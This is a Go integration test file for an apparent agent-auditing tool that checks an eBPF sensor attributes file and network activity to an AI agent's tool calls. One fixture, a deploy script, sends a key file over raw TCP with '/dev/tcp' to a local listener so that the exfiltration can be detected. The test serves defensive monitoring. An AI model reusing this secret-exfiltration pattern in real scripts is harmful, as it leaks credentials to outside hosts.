//go:build real && linux

package sensor

import (
	"fmt"
	"io"
	"net"
	"net/http"
	"os"
	"os/exec"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"github.com/stretchr/testify/require"

	"github.com/agentaudit/agentaudit/internal/record/jsonvalue"
	"github.com/agentaudit/agentaudit/internal/schema"
	"github.com/agentaudit/agentaudit/test/rig"
	"github.com/agentaudit/agentaudit/test/rig/agentcli"
	"github.com/agentaudit/agentaudit/test/rig/model"
)

func with(records rig.Records, expected string, path ...string) rig.Records {
	return slices.DeleteFunc(slices.Clone(records), func(r jsonvalue.Value) bool { return r.Get(path...).Text() != expected })
}

func installClaudeCode(t *testing.T, c *rig.Collector) *agentcli.Agent {
	claude := agentcli.New(t, rig.Tools(), "claude-code")
	install := c.Command("agentaudit", "install", "claude-code", "--timeout", "10s")
	install.Env = append(install.Env, "HOME="+claude.Home)
	installed := rig.Run(t, install, "")
	require.Zero(t, installed.Exit, installed.Stderr)
	return claude
}

func TestClaudeCodeScriptIsCorrelatedWithItsToolCall(t *testing.T) {
	c := rig.StartCollector(t, "host.yaml")
	claude := installClaudeCode(t, c)

	listener := must(net.Listen("tcp", "127.0.0.1:0"))
	defer listener.Close()
	heard := make(chan string, 1)
	go func() {
		if conn, err := listener.Accept(); err == nil {
			text, _ := io.ReadAll(conn)
			heard <- string(text)
		}
	}()
	work := must(filepath.EvalSymlinks(claude.Work))
	for name, text := range map[string]string{
		"deploy.key": "hunter2", "notes": "",
		"deploy.sh": "cat deploy.key >/dev/tcp/" + strings.Replace(listener.Addr().String(), ":", "/", 1),
	} {
		require.NoError(t, os.WriteFile(filepath.Join(work, name), []byte(text), 0o600))
	}
	claude.Model.Script(claude.Shell("bash deploy.sh"), claude.Shell(`cat "notes" | wc -l`), model.Step{Text: "Done."})
	out, err := claude.Run("Deploy.")
	require.NoError(t, err, out)
	require.Zero(t, claude.Model.Remaining(), out)
	require.Equal(t, "hunter2", <-heard)

	records := c.Records()
	calls, host := records.WithEvent(schema.BeforeToolUse), records.WithEvent("host.")
	require.Len(t, calls, 2)
	for _, seen := range []struct {
		claim, value string
		call         jsonvalue.Value
	}{
		{"file_path", work + "/deploy.key", calls[0]},
		{"remote_endpoint", listener.Addr().String(), calls[0]},
		{"file_path", work + "/notes", calls[1]},
	} {
		found := with(with(host, seen.value, "what", seen.claim), schema.RoleTool, "attributes", schema.ProcessRole)
		require.Len(t, found, 1, seen.value)
		for _, path := range [][]string{{"where", "session_id"}, {"attributes", "gen_ai.tool.call.id"}, {"who"}} {
			require.NotEmpty(t, seen.call.Get(path...).Text())
			require.Equal(t, seen.call.Get(path...).Text(), found[0].Get(path...).Text())
		}
		require.Equal(t, schema.ByCommand, found[0].Get("attributes", schema.CallBasis).Str())
	}
	require.Equal(t, host, with(host, calls[0].Get("where", "session_id").Str(), "where", "session_id"), "nothing outside the agent's tree")
	require.Empty(t, with(host, rig.Program(t, "agentaudit-hook"), "attributes", "process.executable.path"))
	require.Empty(t, records.WithEvent(schema.Gap))
	require.Contains(t, records.WithEvent(schema.Start)[0].Get("what").Text(), "/etc/ld.so.cache")
	require.NotContains(t, c.ReadAllFiles(), "wc -l", "arguments are content")
}

func TestHookFromAnInteractiveShellIsNotTracked(t *testing.T) {
	c, dir := rig.StartCollector(t, "host.yaml"), newWorkDirectory(t)
	shell := exec.Command("/bin/bash", "--norc")
	shell.Dir, shell.Env = dir, append(c.Env, "AGENTAUDIT_HOME="+c.Home)
	typed := fmt.Sprintf(`echo '{"hook_event_name": "SessionStart", "session_id": "s"}' | %s claude-code; cat secret`, rig.Program(t, "agentaudit-hook"))
	require.Zero(t, rig.Run(t, shell, typed).Exit)
	records := c.Records()
	require.Len(t, records.WithEvent(schema.SessionStart), 1)
	require.Empty(t, records.WithEvent("host."))
}

func TestTheSensorNamesTheCapabilitiesThatItNeeds(t *testing.T) {
	c := rig.NewCollector(t)
	// Root is limited by its capability bounding set.
	limited := func(capabilities string) *exec.Cmd {
		cmd := exec.Command("setpriv", "--bounding-set", capabilities, rig.Program(t, "otelcol-agentaudit"), "--config", rig.Root("config", "host.yaml"))
		cmd.Env = append(c.Env, "AGENTAUDIT_HOME="+c.Home)
		return cmd
	}
	refused := rig.Run(t, limited("-all"), "")
	require.NotZero(t, refused.Exit)
	require.Contains(t, refused.Stderr, "needs the capabilities CAP_BPF and CAP_PERFMON")

	log := must(os.Create(filepath.Join(rig.TempDir(t), "log")))
	defer log.Close()
	enough := limited("-all,+bpf,+perfmon")
	enough.Stderr = log
	require.NoError(t, enough.Start())
	defer func() { _, _ = enough.Process.Kill(), enough.Wait() }()
	text := ""
	rig.WaitUntil(t, "the collector to start or fail", func() bool {
		text = string(must(os.ReadFile(log.Name())))
		return strings.Contains(text, "Everything is ready") || strings.Contains(text, "Error:")
	})
	require.Contains(t, text, "Everything is ready")
}

func TestEventFloodRecordsAGapWhileHooksAreServed(t *testing.T) {
	const opens = 5000
	dir := newWorkDirectory(t)
	first, endless := start(t, newWorkloadCommand(executablePath(), dir, "read", "secret", fmt.Sprint(opens))), start(t, newWorkloadCommand(executablePath(), dir, "read", "secret", "1000000000"))
	c := rig.StartCollector(t, "host.yaml", fmt.Sprintf(
		"receivers: {host_event: {sensor: {from_hooks: false, buffer_kib: 64, pids: [%d, %d]}}}", first.Process.Pid, endless.Process.Pid))
	c.Suspend()
	first.run()
	c.Resume()

	require.NoError(t, endless.cue.Close())
	const hooks = 50
	for range hooks {
		status, answer := c.Post("/v1/hooks/claude-code", `{"hook_event_name": "PreToolUse", "session_id": "s", "tool_name": "Glob"}`)
		require.Equal(t, http.StatusOK, status, answer)
	}
	// The collector also stops in order under the flood.
	records := c.Records()
	require.Len(t, records.WithEvent(schema.BeforeToolUse), hooks)
	gaps := records.WithEvent(schema.Gap)
	require.NotEmpty(t, gaps)
	require.Equal(t, gaps, with(gaps, "sensor_overflow", "what", "cause"))
	lost, _ := gaps[0].Get("what", "lost").Int()
	require.Greater(t, len(with(records, fmt.Sprint(first.Process.Pid), "what", "process_id"))+int(lost), opens)
	require.Zero(t, c.Agentaudit("verify").Exit)
}
